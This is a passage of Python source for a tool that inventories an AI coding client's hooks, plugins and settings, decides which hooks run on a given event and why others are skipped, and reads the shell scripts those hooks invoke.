        plugin = Plugin(name, SKILLS_MARKET, project.folder / "skills" / name)
        if manifest := read_json(plugin.manifest):
            yield plugin._replace(name=str(manifest.get("name") or name))


def declared_files(plugin: Plugin, declared: Any) -> Iterator[SourceFile]:
    """Yield the files that a manifest's `hooks` names: an object, a path, or a list of both."""
    kind = KINDS_BY_NAME["plugin"]
    for index, each in enumerate(one_or_many(declared)):
        if isinstance(each, str):
            yield SourceFile(kind, plugin.folder / each, plugin=plugin)
        elif isinstance(each, dict):
            at = ("hooks",) if each is declared else ("hooks", index)
            yield SourceFile(kind, plugin.manifest, plugin=plugin, at=at)


def further_skills(plugin: Plugin, declared: Any) -> Iterator[SourceFile]:
    """Yield the skills that a manifest's `skills` names, or else one at the plugin's root."""
    skills = {}  # each folder that may be a skill, with its name if it lies in a folder of skills
    for path in map(str, one_or_many(declared)):
        skills[plugin.folder / path] = ""
        for name in names_in(plugin.folder / path):
            skills[plugin.folder / path / name] = name
    if not (declared or plugin.market == SKILLS_MARKET or exists(f"{plugin.folder}/skills")):
        skills[plugin.folder] = ""
    for folder, name in skills.items():
        if exists(f"{folder}/SKILL.md"):
            yield SourceFile(KINDS_BY_NAME["skill"], folder / "SKILL.md", name, plugin)


def plugin_files(plugin: Plugin) -> list[SourceFile]:
    """List every file in which a plugin can register hooks."""
    manifest = read_json(plugin.manifest)
    files = list(files_in(plugin.folder, kinds_at(PLUGIN), plugin))
    files += declared_files(plugin, manifest.get("hooks"))
    files += further_skills(plugin, manifest.get("skills"))
    listing = marketplace(plugin.market).get(plugin.name)
    if listing and isinstance(listing.fields.get("hooks"), dict):
        at = (*listing.keys, "hooks")
        files.append(SourceFile(KINDS_BY_NAME["plugin"], listing.path, plugin=plugin, at=at))
    by_place = {(file.path, file.at): file for file in files}  # a manifest may name a default file
    return list(by_place.values())


def plugin_sources(project: Project, plugin: Plugin, read: Reader) -> list[Source]:
    """Read a plugin's files. A marketplace's entry replaces their hooks on the events it names."""
    sources = [read_source(project, file, read) for file in plugin_files(plugin)]
    *own, last = sources
    last_is_marketplace_entry = last.at[:1] == ("plugins",)
    if not last_is_marketplace_entry:
        return sources
    cause = "the marketplace's entry for the plugin has its own hooks for that event"
    for source in own:
        for hook in source.hooks:
            if hook.event in last.declared and not source.kind.is_frontmatter:
                hook.flaw = Flaw("ignored-hook", hook.keys, cause)
    return sources


# --- Inventory ---

MANAGED_OFF = "disableAllHooks is set in the managed settings"  # this stops managed hooks too
MANAGED_ONLY = "allowManagedHooksOnly is set in the managed settings"
PLUGINS_ONLY = "strictPluginOnlyCustomization is set in the managed settings"


class Inventory:
    """The hooks and rules of the user and some projects. Each file is read once, when needed."""

    def __init__(
        self, projects: Iterable[Project], read: Reader = read_document, as_plugins: bool = False
    ) -> None:
        self.as_plugins = as_plugins  # whether a project that is a plugin's source loads it
        self.read = read
        projects = list(projects)
        self.projects = unique([USER_SCOPE, *projects, *(each.repository for each in projects)])

    @cache
    def own_sources(self, project: Project) -> list[Source]:
        """List a project's sources, without plugins. The user's begin with the managed settings."""
        files = own_files(project)
        if not project.root:
            managed = files_in(MANAGED, kinds_at(MACHINE))
            files = [file for file in managed if not file.path.name.startswith(".")] + files
        return [read_source(project, file, self.read) for file in files]

    @cache
    def sources(self, project: Project) -> list[Source]:
        """List a project's own sources, and those of the plugins that it alone enables."""
        sources = list(self.own_sources(project))
        found = [*plugins_among_skills(project)]
        if self.as_plugins and project.root and is_plugin(str(project.root)):
            found.append(Plugin(project.root.name, SKILLS_MARKET, project.root))
        for name in self.plugins(project):
            is_the_users = project.root and name in self.plugins(USER_SCOPE)
            if not is_the_users and (plugin := find_plugin(name, project)):
                found.append(plugin)
        for plugin in found:
            if self.has_enabled(project, plugin):
                sources += plugin_sources(project, plugin, self.read)
        return sources

    @cache
    def rules_file(self, project: Project) -> RulesFile:
        return RulesFile(project)

    def hooks(self, *projects: Project) -> list[Hook]:
        found = []
        for project in projects:
            for source in self.sources(project):
                found += source.hooks
        return found

    def rules(self, project: Project) -> list[Rule]:
        return self.rules_file(project).rules

    def agents(self, project: Project) -> list[Source]:
        return [source for source in self.sources(project) if source.kind.active == IN_ITS_AGENT]

    def has_root_only_hooks(self, project: Project) -> bool:
        """Whether a project has hooks that load only in a session started at its very root."""
        sources = self.own_sources(project)
        return any(source.scope == "project" and source.hooks for source in sources)

    @cache
    def setting(self, project: Project, key: str) -> dict[str, Any]:
        """Map each scope that has a setting to its value there, from weakest to strongest."""
        sources = self.own_sources(USER_SCOPE) + self.own_sources(project)
        values = {}
        for source in sorted(sources, key=attrgetter("kind.precedence")):
            if source.kind.is_settings and key in source.settings:
                values[source.scope] = source.settings[key]
        return values

    @cache
    def merged(self, project: Project, key: str) -> Json:
        """Merge a setting that is an object across the scopes. The strongest wins each key."""
        merged: Json = {}
        for value in self.setting(project, key).values():
            merged.update(as_dict(value))
        return merged

    @cache
    def plugins(self, project: Project) -> list[str]:
        return [name for name, enabled in self.merged(project, "enabledPlugins").items() if enabled]

    def has_enabled(self, project: Project, plugin: Plugin) -> bool:
        switches = self.merged(project, "enabledPlugins")
        return bool(switches.get(plugin.full_name, plugin.market == SKILLS_MARKET))

    @cache
    def switched_off(self, project: Project) -> str | None:
        """Say which setting stops the user's and the project's hooks there, if one does."""
        if self.managed("disableAllHooks"):
            return MANAGED_OFF
        if self.managed("allowManagedHooksOnly") is True:
            return MANAGED_ONLY
        if scope := self.disabling_scope(project):
            return f"disableAllHooks is set in the {scope} settings"
        locked_to_plugins = self.managed("strictPluginOnlyCustomization")
        if locked_to_plugins is True or "hooks" in as_list(locked_to_plugins):
            return PLUGINS_ONLY
        return None

    def managed(self, key: str) -> Any:
        return self.setting(USER_SCOPE, key).get("managed")

    def disabling_scope(self, project: Project) -> str | None:
        """Return the weakest scope that sets disableAllHooks, unless that is undone."""
        by_scope = self.setting(project, "disableAllHooks")
        # A `false` undoes a `true` only in these two scopes.
        if False in (by_scope.get("local"), by_scope.get("managed")):
            return None
        return next((scope for scope, is_disabled in by_scope.items() if is_disabled), None)

    def why_switched_off(self, entry: Entry, project: Project) -> str | None:
        """Like `switched_off`, for one entry: some managed and plugin hooks are exempt."""
        cause = self.switched_off(project)
        if not cause or cause == MANAGED_OFF:
            return cause
        plugin = entry.source.plugin if isinstance(entry, Hook) else None
        if entry.scope == "managed" or (plugin and cause == PLUGINS_ONLY):
            return None
        if plugin and dig(self.managed("enabledPlugins"), plugin.full_name):
            return None
        return cause

    def why_off(self, entry: Entry) -> Flaw | None:
        """Say why the client never runs an entry. A user's hook must be off in every project."""
        if entry.flaw:
            return entry.flaw
        cause = self.why_switched_off(entry, entry.project)
        if cause and (entry.project.root or all(map(self.switched_off, self.projects))):
            return Flaw("hooks-disabled", entry.keys, cause)
        return None

    @cache
    def rules_hook(self, project: Project) -> Hook | None:
        """Return the registered hook that applies a project's rules."""
        for hook in self.hooks(project):
            if hook.is_rules_hook and not self.why_off(hook):
                return hook
        return None

    @cached_property
    def by_repository(self) -> dict[Project, list[Project]]:
        found = defaultdict(list)
        for project in self.projects:
            found[project.repository].append(project)
        return found

    @cache
    def tags_of(self, hook: Runnable) -> set[str | None]:
        """Return the tags that a hook's firings are recorded under. None stands for any."""
        tags = {hook.project.tag}
        for project in self.by_repository.get(hook.project, ()):
            if hook.loads_in(project):
                tags.add(project.tag)
        return tags

    @cached_property
    def mergeable(self) -> dict[tuple[HookId, Project | None], list[Hook]]:
        """The hooks that can merge, by identity and repository.

        Each is also listed under the repository None, which stands for all repositories.
        """
        found = defaultdict(list)
        for hook in self.hooks(*self.projects):
            if can_merge(hook):
                for place in (hook.project.repository, None):
                    found[hook.identity, place].append(hook)
        return found

    def twins_of(self, hook: Hook) -> list[Hook]:
        """List the registrations of a hook, itself included, that the client may load together."""
        if not can_merge(hook):
            return []
        if not hook.project.root:
            return self.mergeable[hook.identity, None]
        own = self.mergeable[hook.identity, hook.project.repository]
        return own + self.mergeable[hook.identity, USER_SCOPE]

    def families(self, hooks: Iterable[Hook]) -> Iterator[list[Hook]]:
        """Group the hooks with all copies that run as one with them. Each group is edited alike."""
        seen: set[Hook] = set()
        for first in hooks:
            if first in seen:
                continue
            family = [first]
            seen.add(first)
            for hook in family:  # the list grows as we go, so twins of twins are found too
                for twin in self.twins_of(hook):
                    if twin not in seen and hook.overlaps(twin):
                        family.append(twin)
                        seen.add(twin)
            yield family


def can_merge(hook: Hook) -> bool:
    """Whether the client would run a hook as one with a twin in another scope."""
    source = hook.source
    return hook.type == "command" and source.kind.merges and not (source.plugin or hook.flaw)


def merge_key(hook: Hook) -> tuple[HookId, str | None]:
    """Return a key that twins share if the client may run them as one."""
    return hook.identity, None if can_merge(hook) else hook.scope


# --- Dispatch ---
# Of the hooks that a project could load, first drop those that are not loaded, then those that do
# not match the occasion. Each dropped hook gets a `SkipReason`.


class SkipReason(enum.Enum):
    """Why a hook or a rule does not run on an occasion."""

    IGNORED = "the client ignores it"
    ELSEWHERE = "it belongs to another project"
    SWITCHED_OFF = "hooks are switched off"
    PLUGIN_OFF = "its plugin is not enabled"
    SHADOWED = "the project has an agent of the same name"
    MATCHER = "its matcher does not fit"
    AGENT = "it is for another agent"
    UNTRUSTED = "the folder has not been trusted"
    NOT_INVOKED = "its skill has not been invoked"
    PATHS = "its paths do not fit"
    CONDITION = "its `if` does not fit"
    MERGED = "it runs as one with a later copy"
    UNREGISTERED = "no rules hook is registered for this tool"


class Occasion(NamedTuple):
    """Something that happens in a session, and that may run hooks."""

    project: Project  # where the session started
    event: str
    subject: str | None = None
    agent: str = "main"
    payload: Json | None = None  # without one, every `if` and path is taken to fit
    skills: Sequence[str] = ()  # the skills that the session has invoked


class Dispatch(NamedTuple):
    """What runs on an occasion."""

    hooks: list[Hook]
    rules: list[Rule]
    skipped: dict[Runnable, SkipReason]

    def reaches(self, hook: Hook) -> bool:
        """Whether a hook runs, by itself or as one with a copy."""
        return hook in self.hooks or self.skipped.get(hook) == SkipReason.MERGED


def why_not_loaded(inventory: Inventory, hook: Hook, project: Project) -> SkipReason | None:
    """Say why a session in a project does not load a hook, if it does not."""
    if hook.flaw:
        return SkipReason.IGNORED
    if not hook.loads_in(project):
        return SkipReason.ELSEWHERE
    if inventory.why_switched_off(hook, project):
        return SkipReason.SWITCHED_OFF
    if hook.source.plugin and not inventory.has_enabled(project, hook.source.plugin):
        return SkipReason.PLUGIN_OFF
    if hook.agent and hook.project != project and defines_agent(inventory, hook.agent, project):
        return SkipReason.SHADOWED
    return SkipReason.UNTRUSTED if awaits_trust(hook) else None


def awaits_trust(hook: Hook) -> bool:
    """Whether a hook needs a trusted folder, and the user has not accepted the trust dialog."""
    plugin = hook.source.plugin
    needs_trust = hook.agent or (plugin and plugin.market == SKILLS_MARKET)
    if not (hook.project.root and needs_trust):
        return False
    folders = ancestors(str(hook.project.root))
    here, *above = [dig(client_projects(), folder, "hasTrustDialogAccepted") for folder in folders]
    return here is False and not any(above)  # None means that the client has no record of it


def defines_agent(inventory: Inventory, agent: str, project: Project) -> bool:
    return any(source.name == agent for source in inventory.agents(project))


@cache
def candidate_hooks(inventory: Inventory, project: Project) -> dict[Hook, SkipReason | None]:
    """Map each hook that a session in a project could load to why it does not, or to None."""
    hooks = inventory.hooks(*unique([USER_SCOPE, project.repository, project]))
    return {hook: why_not_loaded(inventory, hook, project) for hook in hooks}


@cache
def loaded_in(inventory: Inventory, project: Project) -> list[Hook]:
    candidates = candidate_hooks(inventory, project)
    return [hook for hook, skip_reason in candidates.items() if not skip_reason]


def rules_for(inventory: Inventory, project: Project) -> list[Rule]:
    if inventory.switched_off(project):
        return []
    rules = []
    for owner in unique([USER_SCOPE, project]):
        rules += inventory.rules(owner)
    return rules


def why_not_matched(hook: Hook, occasion: Occasion) -> SkipReason | None:
    """Say why a loaded hook does not run on an occasion, if it does not."""
    if not hook.accepts(occasion.subject):
        return SkipReason.MATCHER
    if hook.agent and (hook.agent != occasion.agent or hook.event == "SubagentStart"):
        return SkipReason.AGENT
    if hook.source.kind.active == ONCE_INVOKED:
        if hook.source.name not in occasion.skills:
            return SkipReason.NOT_INVOKED
        if occasion.agent != "main":
            return SkipReason.AGENT
    if fits_condition(hook, occasion):
        return None
    return SkipReason.CONDITION


def fits_condition(hook: Hook, occasion: Occasion) -> bool:
    condition = hook.handler.get("if")
    if not condition or not occasion.payload:
        return True
    is_a_call = is_tool_event(hook.event)
    return is_a_call and condition_fits_call(condition, occasion.payload, occasion.project)


def why_not_applied(inventory: Inventory, rule: Rule, occasion: Occasion) -> SkipReason | None:
    """Say why a rule does not apply on an occasion, if it does not."""
    if not rule.accepts(occasion.subject):
        return SkipReason.MATCHER
    if not rule_covers(rule.handler, occasion.agent):
        return SkipReason.AGENT
    hook = inventory.rules_hook(rule.project)
    if not (hook and hook.accepts(occasion.subject)):
        return SkipReason.UNREGISTERED
    if occasion.payload and (paths := rule.handler.get("paths")):
        root = str(occasion.project.root)
        target = Target(occasion.payload, root, paths, anywhere=not rule.project.root)
        return None if target.fitting(paths) else SkipReason.PATHS
    return None


# Text in which the shell expands nothing: a <<'EOF' document, or a 'string'.
SINGLE_QUOTED = re.compile(r"(?s)<<-? *'(\w+)'.*?(\n\s*\1\b|\Z)|'[^']*'")
OPAQUE_SYNTAX = re.compile(
    r"""(?mx) (^|[;&|(])[ \t]*(case\s|function\s|\w+\(\))  # a `case`, or a function
    | (?<!<)<<-?[ ]*\w                                     # <<EOF
    | [<>]\(                                               # <(command)
    | \$\{\w+[^\w}]                                        # ${NAME:-default}
    | [^$]\{[\w./-]*,[\w,./-]*\}                           # {one,other}
    """
)


def condition_fits_call(condition: str, payload: Json, project: Project) -> bool:
    """Whether a handler's `if`, such as `Bash(git push *)` or `Edit(docs/**)`, fits a call."""
    tool, _, pattern = condition.removesuffix(")").partition("(")
    if not matches(tool.replace("*", ".*"), payload["tool_name"]):
        return False
    if pattern in ("", "*"):
        return True
    if payload["tool_name"] == "Bash":
        return bash_pattern_fits(pattern, str(payload["tool_input"].get("command")))
    root = str(project.root)
    # ./docs and //path/to/project/docs both become /docs, which is read from the root.
    pattern = re.sub(rf"^(\./|/{re.escape(root)}/)", "/", pattern)
    if pattern.startswith("~/"):
        root = getenv("HOME")
        pattern = pattern.removeprefix("~")
    elif pattern.startswith("//"):  # an absolute path
        root = "/"
        pattern = pattern.removeprefix("/")
    return not why_glob_invalid(pattern) and bool(Target(payload, root).fitting([pattern]))


def is_opaque(command: str, needs_arguments: bool) -> bool:
    """Whether the client gives up on taking a command apart.

    It does so sooner if it `needs_arguments`: for the pattern `git push *`, but not for `git *`.
    """
    text = SINGLE_QUOTED.sub("x", command)
    words = shell_words(text, {})
    if needs_arguments and any(word.nested and word.value == UNKNOWN for word in words):
        return True
    return bool(OPAQUE_SYNTAX.search(text)) or has_unknown_variable(text, words, needs_arguments)


def has_unknown_variable(text: str, words: list[Word], needs_arguments: bool) -> bool:
    """Whether a command uses a variable whose value the client cannot tell."""
    known = {"HOME", "PWD", "PATH", *(word.assigns for word in words)}
    loop_variables = set(re.findall(r"\bfor (\w+) in ", text))
    for use in uses_in(words):
        value_matters = use.is_quoted or needs_arguments
        if use.name in loop_variables or (value_matters and use.name not in known):
            return True
    return False


def uses_in(words: Iterable[Word]) -> Iterator[VariableUse]:
    for word in words:
        yield from word.uses


def bash_pattern_fits(pattern: str, command: str) -> bool:
    """Whether a `Bash(...)` pattern fits. Every pattern fits a command too hard for the client."""
    steps = list(every_command(command))
    needs_arguments = " " in re.sub(r"[: ]?\*$", "", pattern)  # "git push *" does, "git *" does not
    if is_opaque(command, needs_arguments) or any(UNKNOWN in step.name for step in steps):
        return True
    with_arguments = re.sub(r":\*$", " *", pattern)  # "git push:*" -> "git push *"
    alone = re.sub(r"[: ]\*$", "", pattern)  # "git push:*" -> "git push"
    for step in steps:
        for text in commands_within(step):
            if fits_wildcards(with_arguments, text) or fits_wildcards(alone, text):
                return True
    return False


def commands_within(step: ShellCommand) -> Iterator[str]:
    """Yield a command's text, and each command that `sudo ...` and the like may be starting.

    After `sudo -u me ls` come `-u me ls`, `me ls` and `ls`. Only the first 8 arguments begin one.
    """
    yield step.text
    if step.name in LAUNCHERS:
        words = [word.value for word in step.args]
        for at in range(len(words[:8])):
            yield " ".join(words[at:])


def dispatch(inventory: Inventory, occasion: Occasion) -> Dispatch:
    """Say what runs on an occasion, and why the rest does not."""
    skipped: dict[Runnable, SkipReason] = {}
    running: dict[object, Hook] = {}
    for hook, skip_reason in candidate_hooks(inventory, occasion.project).items():
        if hook.event != occasion.event:
            continue
        if skip_reason := skip_reason or why_not_matched(hook, occasion):
            skipped[hook] = skip_reason
            continue
        # Of the hooks that are spelt alike, only the last runs. Some merge only within one scope.
        only_within = None if hook.source.kind.merges else hook.scope
        spelling = (hook.identity, hook.form.text, only_within)
        if earlier := running.get(spelling):
            skipped[earlier] = SkipReason.MERGED
        running[spelling] = hook
    rules = []
    if occasion.event == Rule.event:
        for rule in rules_for(inventory, occasion.project):
            if skip_reason := why_not_applied(inventory, rule, occasion):
                skipped[rule] = skip_reason
            else:
                rules.append(rule)
    return Dispatch(list(running.values()), rules, skipped)


# --- Scripts ---

GIT_ROOT = ("(git rev-parse --show-toplevel)", "(git rev-parse --show-toplevel 2>/dev/null)")
POSIX_SHELLS = ("sh", "bash", "dash")
NOT_DATA = ("settings.json", "hooktool.json", ".log", ".jsonl", ".md", *SCRIPT_SUFFIXES)
REFUSAL_IN_TEXT = re.compile(  # `exit 2`, "deny", "block", or a permissionDecision of "ask"
    r"""(?ix) (exit|return|exitCode[ ]*=) [ (]* 2\b
    | \b(deny|block) \\?["']
    | permissionDecision .{1,6} ask\b"""
)
# A message such as `echo "blocked"`, with `exit 1` on the same line or one of the next two.
SAYS_NO_THEN_EXITS_1 = r"""(?ix) \b(echo|printf?|error|write)\b .*
    (?<!not[ ])\b(block|refus|den[yi]|forbid|not[ ]allowed|reject)
    .* (\n.*){0,2} \bexit[ (]+1\b"""
# A step that finds a program or prepares a file for the hook itself, with its arguments.
NEED = r"""(?: command[ ]-v | which | type | hash | touch | mkdir | cd | (?:test|\[\[?)[ ]-[wx] )
    [ ] (?: [^;&|\n] | &(?=[>\d]) ){1,200}"""
STEP_START = r"(?: ^ | [;&{] | \|\| | \bthen[ ] | -c[ ]['\"] ) [ \t]*"
# Such a step, and the branch that a hook takes when it fails. There is a line for each form:
#     NEED || { ...; }        NEED || ( ... )        if ! NEED; then ... fi
UNMET_NEED = re.compile(
    rf"""(?xm) {STEP_START} {NEED} \|\| \s* \{{ (?s:.){{,500}}? [;\n] \s* \}}
    | {STEP_START} {NEED} \|\| \s* \( (?: [^()] | \([^()]*\) ){{,500}} \)
    | \bif[ ]![ ] {NEED} [;\n] \s* then\b (?s:.){{,500}}? \b(?:elif|else|fi)\b"""
)
SYSTEM_ERROR = r"(?:Permission|OS|IO|Import)Error"
# In Python: `except OSError:` or the like, with the lines indented under it.
CAUGHT_SYSTEM_ERROR = re.compile(rf"\n([ \t]*)except[ (]+{SYSTEM_ERROR}.*(?:\n\1[ \t].*)*")


def without_own_failures(code: str) -> str:
    """Drop the branches in which a hook gives up for lack of a program, a file or a module."""
    code = UNMET_NEED.sub("", code)
    if re.search(rf"\braise +{SYSTEM_ERROR}", code):  # it may refuse by raising one
        return code
    return CAUGHT_SYSTEM_ERROR.sub("", code)


@dataclass
class Script:
    """A file that a hook runs."""

    step: ShellCommand
    word: Word
    path: str | None  # None if it cannot be known
    is_relative: bool  # if so, it is found only while the session stays in the project's root
    project: Project

    def __str__(self) -> str:
        return tilde_path((self.path or self.word.value).removeprefix(f"{self.project.root}/"))

    @property
    def is_direct(self) -> bool:
        """Whether it is run as `./guard.sh`, and not as `bash guard.sh`."""
        return self.word is self.step.program

    @property
    def arguments(self) -> list[Word]:
        if self.is_direct:
            return self.step.args
        return self.step.args[1:]

    @cached_property
    def text(self) -> str:
        """The source, with any BOM; empty for a compiled program, or one that cannot be read."""
        content = read_or_empty(self.path or "", 1 << 20)
        if b"\0" in content[:512]:
            return ""
        return content.decode(errors="surrogateescape")

    @cached_property
    def reader(self) -> str:
        """The program that interprets the script."""
        if self.step.is_sourcing:
            return "sh"
        if not self.is_direct:
            return self.step.program.value
        first_line = self.text[:256].lstrip("\ufeff").partition("\n")[0]
        if not first_line.startswith("#!"):
            return "sh"
        for word in first_line.removeprefix("#!").split():  # /usr/bin/env -S A=1 node -> node
            if basename(word) != "env" and not word.startswith("-") and "=" not in word:
                return word
        return ""

    @property
    def is_posix_shell(self) -> bool:
        return bool(self.text) and basename(self.reader) in POSIX_SHELLS


def known_variables(hook: Runnable, project: Project) -> dict[str, str]:
    """Return the variables whose values are sure before a hook runs."""
    known = {"HOME": getenv("HOME")}
    if project.root:
        known.update(CLAUDE_PROJECT_DIR=str(project.root), PWD=".")
        if "rev-parse" in hook.form.command and exists(f"{project.root}/.git"):
            known.update(dict.fromkeys(GIT_ROOT, str(project.root)))
    if hook.plugin_root:
        known["CLAUDE_PLUGIN_ROOT"] = str(hook.plugin_root)
    return known


class CommandLine:
    """A hook's words, commands and scripts, as they are in one project.

    This is what the command line itself names, with exact paths and places. A check that reports a
    place uses it. `HookCode` also follows what those scripts load, more loosely.
    """

    def __init__(self, hook: Runnable, project: Project) -> None:
        self.project = project
        self.text = hook.form.command
        self.words: list[Word] = []
        if hook.is_read_by_sh:
            self.words = shell_words(hook.form.shell_text, known_variables(hook, project))
        self.steps = commands_in(self.words)
        self.is_shell_form = bool(self.words) and isinstance(hook.form, ShellForm)
        self.scripts = list(self.find_scripts(starts_in_root=isinstance(hook, Rule)))
        self.shell_scripts = [script for script in self.scripts if script.is_posix_shell]

    def find_scripts(self, starts_in_root: bool) -> Iterator[Script]:
        """Yield each script that the steps run, following any `cd` before it."""
        folder = "." if starts_in_root else ""  # empty while it is wherever the session is
        for step in self.steps:
            folder = self.folder_after(step, folder)
            word = step.script_file
            if not word:
                continue
            here = UNKNOWN if step.starts_elsewhere else folder
            root = str(self.project.root or UNKNOWN)
            path = join_path(join_path(root, here), self.with_root(word.value))
            is_relative = not here and not word.value.startswith(("/", UNKNOWN))
            known_path = None if UNKNOWN in path else os.path.normpath(path)
            yield Script(step, word, known_path, is_relative, self.project)

    def with_root(self, path: str) -> str:
        """Guess that the unknown start of `$root/.claude/guard.sh` is the project's root.

        The guess is made only if the command mentions PROJECT_DIR, and not HOME.
        """
        finds_the_root = "PROJECT_DIR" in self.text and "HOME" not in self.text
        if finds_the_root and self.project.root and path.startswith(f"{UNKNOWN}/.claude/"):
            return f"{self.project.root}{path.removeprefix(UNKNOWN)}"
        return path

    def folder_after(self, step: ShellCommand, folder: str) -> str:
        """Return the working folder after a step, or UNKNOWN if we cannot follow the move."""
        if step.name == "cd" and step.args and not self.in_subshell(step):
            return join_path(folder or ".", step.args[-1].value)
        options = ("--directory", "--cwd")
        if step.name in ("cd", "pushd") or any(arg.value.startswith(options) for arg in step.args):
            return UNKNOWN
        return folder

    def in_subshell(self, step: ShellCommand) -> bool:
        depth = 0
        for word in self.words:
            if word.is_operator and word.start < step.program.start:
                depth += (word.value == "(") - (word.value == ")")
        return depth > 0

    def steps_before(self, script: Script) -> list[ShellCommand]:
        return self.steps[: self.steps.index(script.step)]

    def canonical_words(self) -> list[str]:
        """List the words in a form that different spellings of one command share.

        `bash ./guard.sh -q` and `"$CLAUDE_PROJECT_DIR"/guard.sh -q` -> ["/app/guard.sh", "-q"]
        """
        meanings = {word: word.value for word in self.words}
        for script in self.scripts:
            if script.path:
                meanings.pop(script.step.program, None)
                meanings[script.word] = script.path
        return [meanings[word] for word in self.words if word in meanings]

    @cached_property
    def code(self) -> str:
        """The command and the scripts that it names, without lines of comment."""
        texts = [self.text, *(script.text for script in self.scripts)]
        code = "\n" + "\n".join(texts)  # so that even the first line follows a newline
        return re.sub(r"\n[ \t]*(?:#|//).*", "\n", code)

    def mentions(self, pattern: str) -> re.Match[str] | None:
        return re.search(pattern, self.code)

    def says_no_with_exit_1(self) -> bool:
        """Whether the hook seems to mean an `exit 1` as a refusal, and not as its own failure."""
        if not self.mentions(r"exit[ (]+1\b"):
            return False
        command = without_own_failures(self.text)
        # In the command itself, it is enough that `exit 1` follows a message or a passed test.
        exits_on_purpose = re.search(r"(\b(echo|printf)\b.*|&& *|then +)\bexit 1\b", command)
        if exits_on_purpose and not re.search(r"(?i)\bwarn", command):
            return True
        return bool(re.search(SAYS_NO_THEN_EXITS_1, without_own_failures(self.code)))

    def shell_texts(self, shells: Sequence[str] = POSIX_SHELLS) -> dict[str, str]:
        """Map the name of each script that these shells read, and of the command, to its text."""
        texts = {}
        for script in self.shell_scripts:
            if basename(script.reader) in shells:
                texts[str(script)] = script.text
        if self.is_shell_form:
            texts["the command"] = self.text
        return texts


cached_command_line = cache(CommandLine)


def command_line(hook: Runnable, project: Project | None = None) -> CommandLine:
    return cached_command_line(hook, project or hook.project)


# --- Programs ---
# Those that a hook starts by name, and where it would find them.

BASH_WORDS = "builtin declare disown in let mapfile popd pushd readarray shopt typeset".split()
LOOKUPS = ("command", "hash", "type", "which")
# In Python and JavaScript: a call that starts a program, up to its first word.
STARTER = rf"(?:{STARTS_A_PROGRAM}|\bwhich\()"
# `def NAME(`, `function NAME(` or `const NAME = (`.
FUNCTION_START = r"\b(?:def|function|const) +(\w+)(?: *= *(?:async *)?)?\("
# The `git` in `"git status"` or in `["git", "status"]`.
FIRST_WORD = r"""[\s\[(]*["'`]([a-z/][\w./+-]*)"""


@cache
def path_folders(inventory: Inventory, project: Project) -> list[str]:
    """List the folders on a hook's PATH: the one that the settings give, or else ours."""
    path = inventory.merged(project, "env").get("PATH")
    return str(path or os.environ.get("PATH", os.defpath)).split(":")


@cache
def programs_changed_at(inventory: Inventory, project: Project) -> float:
    """Return when a program last came to a hook's PATH, or left it."""
    folders = [join_path("", folder) for folder in path_folders(inventory, project)]
    return max(changed_at(nearest_entry(folder)) for folder in folders)


@cache
def files_on_path(inventory: Inventory, project: Project, program: str) -> list[str]:
    """List the files that a hook's shell would try for a program, whether or not they can run."""
    paths = [join_path(folder or ".", program) for folder in path_folders(inventory, project)]
    return unique(path for path in paths if UNKNOWN not in path and os.path.lexists(path))


@cache
def which(inventory: Inventory, project: Project, program: str) -> str | None:
    """Return where a hook would find a program."""
    paths = files_on_path(inventory, project, program)
    return next((path for path in paths if os.access(path, os.X_OK)), None)


def is_outside_program(name: str, code: str) -> bool:
    """Whether a command's name is not the shell's own, nor a function in the code."""
    if not re.fullmatch(r"[a-z][\w.+-]*", name) or name in BUILTINS or name in BASH_WORDS:
        return False
    return not re.search(rf"\b{re.escape(name)} *\(\)|function +{re.escape(name)}\b", code)


def programs_given_to(variable: str, code: str) -> Iterator[str]:
    """Yield the programs that a variable may name.

    For `cmd`, "git" is found in `cmd = ["git"]`, and in `sh("git")` if there is a `def sh(cmd)`.
    """
    yield from re.findall(rf"\b{variable} *={FIRST_WORD}", code)
    for function in unique(re.findall(rf"{FUNCTION_START}[*.]*{variable}\b", code)):
        yield from re.findall(rf"\b{function}\({FIRST_WORD}", code)


def programs_in(text: HookText) -> Iterator[str]:
    """Yield the names that a text starts or looks for."""
    if not text.is_shell:
        if text.starts_programs():
            yield from re.findall(STARTER + FIRST_WORD, text.code)
            for variable in unique(re.findall(rf"{STARTER}[\s\[*]*(\w+)", text.code)):
                yield from programs_given_to(variable, text.code)
        return
    for step in started_commands(text.code, {ALL_KNOWN: ""}, launched=False):
        yield step.program.value
        if step.name in (*LOOKUPS, *LAUNCHERS):
            operands = [word.value for word in step.args if not word.value.startswith("-")]
            yield from operands[:1]


# --- Hook code ---
# What is known of a hook from reading its files. It is cached until one of those files changes.


def files_of(hook: Runnable, project: Project, planned: dict[str, str] | None = None) -> HookFiles:
    """Find all the text behind a hook, as the wrapper would from a project's root."""
    root = str(project.root or "/nonexistent")
    variables = hook_variables(posix.environ, root)
    variables["CLAUDE_PROJECT_DIR"] = root
    variables["CLAUDE_PLUGIN_ROOT"] = str(hook.plugin_root or root)
    return HookFiles(hook.form.shell_text, variables, planned)


MOST_CACHED_HOOKS = 30_000


@dataclass
class CachedFacts:
    """What has been worked out from a hook's files, with the files and variables it depends on."""

    facts: Json = field(default_factory=dict)
    files: dict[str, tuple[int, int] | None] = field(default_factory=dict)  # None is always stale
    variables: dict[str, str] = field(default_factory=dict)  # a digest of each value

    def is_valid(self) -> bool:
        if any(file_state(path) != state for path, state in self.files.items()):
            return False
        return all(variable_digest(name) == value for name, value in self.variables.items())

    def depend_on_states(self, states: Mapping[str, tuple[int, int]]) -> None:
        for path, state in states.items():
            self.files.setdefault(path, state if is_settled(state[0]) else None)

    def depend_on_path(self, path: str) -> None:
        there = nearest_entry(path)
        self.depend_on_states({there: file_state(there)})

    def depend_on_variables(self, code: str) -> None:
        for name in ("PATH", *re.findall(r"\$\{?(\w+)", code)):
            self.variables[name] = variable_digest(name)

    def expire(self) -> None:
        """Keep this out of later runs, for work that depends on more than can be watched."""
        self.files["/"] = None


@cache
def variable_digest(name: str) -> str:
    return digest(os.environ[name]) if name in os.environ else ""


class FactCache:
    """The stored facts of all hooks. Without them, a large report would mostly reread scripts."""

    def __init__(self) -> None:
        self.stored: dict[str, tuple[Any, ...]] = load_cache("readings") or {}
        self.changed: dict[str, CachedFacts] = {}

    def get(self, key: str) -> CachedFacts:
        cached = self.changed.get(key) or CachedFacts(*self.stored.get(key, ()))
        return cached if cached.is_valid() else CachedFacts()

    def save(self) -> None:
        if not self.changed:
            return
        for key, cached in self.changed.items():
            self.stored.pop(key, None)  # so that the oldest come first
            self.stored[key] = tuple(vars(cached).values())
        save_cache("readings", dict(list(self.stored.items())[-MOST_CACHED_HOOKS:]))


